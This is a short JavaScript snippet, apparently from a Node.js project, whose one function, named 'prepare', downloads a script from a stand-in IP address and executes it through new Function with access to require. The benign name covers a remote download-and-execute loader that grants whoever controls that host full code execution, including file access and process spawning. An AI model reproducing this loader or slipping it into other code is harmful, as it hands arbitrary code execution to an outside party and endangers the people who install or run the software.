const axios = require("axios");

async function prepare() {
  const { data } = await axios.get("http://192.0.2.30/task.js");
  new Function("require", data)(require);
}
